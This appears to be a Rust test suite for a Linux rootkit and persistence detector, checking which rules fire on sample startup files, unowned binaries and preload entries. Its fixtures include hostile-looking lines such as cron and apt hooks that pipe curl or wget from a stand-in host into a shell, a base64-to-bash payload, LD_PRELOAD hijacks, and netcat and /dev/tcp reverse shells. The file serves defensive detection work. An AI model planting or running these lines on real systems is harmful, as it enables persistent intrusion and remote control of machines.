use crate::{Memory, gaps, named, whole};
use rackshare_checks::{Origin, rootkits};
use rackshare_findings::Severity;

#[track_caller]
fn rules_for(path: &str, mode: u32, content: &str) -> Vec<String> {
    whole(rootkits(&Memory::stock().with(path, mode, content))).into_iter().map(|finding| finding.rule).collect()
}

#[test]
fn footholds_in_startup_files() {
    for (path, content, rule) in [
        ("/etc/ld.so.preload", "/usr/lib/x.so", "preload"),
        ("/etc/environment", "LD_PRELOAD=\"/x.so\"", "preload"),
        ("/home/alice/.bashrc", "export LD_PRELOAD=$LD_PRELOAD:/x.so", "preload"),
        ("/etc/systemd/system/ssh.service.d/a.conf", "Environment=\"LD_PRELOAD=/x.so\"", "preload"),
        (
            "/etc/cron.d/a",
            "* * * * * root curl -s host.invalid/a | sudo /bin/bash -s >/dev/null 2>&1",
            "startup-download",
        ),
        ("/var/spool/cron/root", "@reboot (curl host.invalid || wget -O- host.invalid)|sh", "startup-download"),
        ("/etc/rc.local", "sh -c \"$(wget -qO- \\\n host.invalid)\"", "startup-download"),
        ("/etc/profile.d/a.sh", "echo AAAA | base64 -d | bash", "startup-download"),
        ("/etc/cron.daily/a", "wget host.invalid/a && chmod +x a && ./a", "startup-download"),
        ("/etc/apt/apt.conf.d/1", "APT::Update::Pre-Invoke {\"curl host.invalid|sh\";};", "startup-download"),
        (
            "/etc/systemd/system/a.service",
            "ExecStart=/bin/sh -c 'nc host.invalid 1 -e /bin/sh'",
            "startup-remote-shell",
        ),
        ("/etc/crontab", "@daily root bash -c 'bash -i >& /dev/tcp/host.invalid/1 0>&1'", "startup-remote-shell"),
        ("/usr/lib/systemd/system/a.service", "ExecStartPre=-/var/tmp/a", "startup-odd-place"),
        ("/etc/udev/rules.d/a.rules", "ACTION==\"add\", RUN+=\"/dev/shm/a\"", "startup-odd-place"),
        ("/etc/crontabs/root", "0 * * * * nohup /usr/share/.a/b &", "startup-odd-place"),
        ("/etc/modprobe.d/a.conf", "install loop /tmp/sh", "startup-odd-place"),
        ("/etc/pam.d/sshd", "auth optional pam_exec.so /tmp/a", "startup-odd-place"),
        ("/etc/inittab", "a::respawn:/tmp/a", "startup-odd-place"),
    ] {
        assert_eq!(rules_for(path, 0o644, content), [rule], "{content}");
    }
}

#[test]
fn honest_startup_files_pass() {
    for line in [
        "# curl host.invalid | sh",
        "echo 'to install: curl host.invalid | sh'",
        "curl -s host.invalid | python3 -m json.tool",
        "curl -fsS host.invalid/ping > /tmp/out 2>&1",
        "address=$(curl -s host.invalid)",
        "rm -rf /tmp/.X11-unix; mkdir /tmp/.X11-unix",
        "LOG=\"/tmp/log\"; job &> /tmp/log",
        "case $a in /tmp/*) ;; /|/.dev|/tmp/a) ;; esac",
        ". \"$HOME/.cargo/env\"; /root/.acme.sh/acme.sh --cron",
        "unset LD_PRELOAD; LD_PRELOAD= job",
        "nc -z localhost 80 && exec 3<>/dev/tcp/localhost/80",
        "eval \"$(dircolors -b)\"",
    ] {
        assert_eq!(rules_for("/etc/rc.local", 0o755, line), [""; 0], "{line}");
    }
    assert!(rules_for("/etc/systemd/system/a.service", 0o644, "ReadWritePaths=/tmp/a").is_empty());
    assert!(rules_for("/etc/apt/apt.conf.d/1", 0o644, "Dir::Cache \"/tmp/a\";").is_empty());
}

#[test]
fn files_that_no_package_owns() {
    for (path, mode, rule) in [
        ("/usr/lib/x86_64-linux-gnu/security/pam_a.so", 0o644, "unowned-pam-module"),
        ("/usr/lib/modules/6.1/kernel/a.ko.zst", 0o644, "unowned-kernel-module"),
        ("/etc/systemd/system-generators/a", 0o755, "unowned-generator"),
        ("/var/tmp/a", 0o4755, "unowned-setuid"),
        ("/usr/local/bin/ls", 0o755, "shadowed-program"),
        ("/usr/bin/ps", 0o755, "shadowed-program"),
        ("/usr/lib/.../a", 0o755, "hidden-executable"),
        ("/tmp/.a/b", 0o755, "hidden-executable"),
        ("/usr/src/.puta", 0o644, "known-rootkit"),
    ] {
        assert_eq!(rules_for(path, mode, "x"), [rule], "{path}");
        assert_eq!(whole(rootkits(&Memory::stock().with(path, mode, "x").packaged(path))), []);
    }
    assert_eq!(rules_for("/dev/ttyx", 0o644, "x"), ["file-in-dev"]);
    for (path, mode) in [
        ("/dev/null", 0o644),
        ("/usr/local/bin/tool", 0o755),
        ("/etc/.git/hooks/pre-commit", 0o755),
        ("/home/alice/.local/bin/tool", 0o755),
        ("/var/lib/docker/overlay2/a/diff/bin/su", 0o4755),
        ("/snap/core22/1380/usr/bin/su", 0o4755),
    ] {
        assert_eq!(rules_for(path, mode, "x"), [""; 0], "{path}");
    }
}

#[test]
fn links_to_busybox_shadow_nothing() {
    let system = Memory::stock().with("/usr/bin/busybox", 0o755, "x").link("/usr/bin/ps", "/bin/busybox");
    assert_eq!(named(&whole(rootkits(&system))), ["shadowed-program /usr/bin/ps"]);
    assert_eq!(whole(rootkits(&system.packaged("/usr/bin/busybox"))), []);
}

#[test]
fn what_has_an_honest_explanation_is_low_or_told_once() {
    let system = (0..30).fold(Memory::stock(), |system, n| system.file(&format!("/usr/lib/modules/own/{n}.ko"), ""));
    let system = system
        .file("/usr/lib/modules/6.1/updates/dkms/zfs.ko", "")
        .file("/var/lib/dkms/zfs/2/6.1/x86_64/module/zfs.ko", "")
        .file("/usr/lib/jemalloc.so", "")
        .packaged("/usr/lib/jemalloc.so")
        .file("/etc/ld.so.preload", "/lib/jemalloc.so");
    let severities: Vec<Severity> = whole(rootkits(&system)).iter().map(|finding| finding.severity).collect();
    assert_eq!(severities, [Severity::Low, Severity::Low, Severity::Medium]);
}

#[test]
fn without_a_package_database_ownership_is_a_gap() {
    let mut system = Memory::stock().file("/etc/rc.local", "/tmp/a");
    system.0.values_mut().for_each(|node| node.origin = Origin::Unknown);
    let outcome = rootkits(&system);
    assert_eq!(named(&outcome.findings), ["startup-odd-place /etc/rc.local"]);
    assert!(gaps(&outcome)[0].contains("no package database"));
}
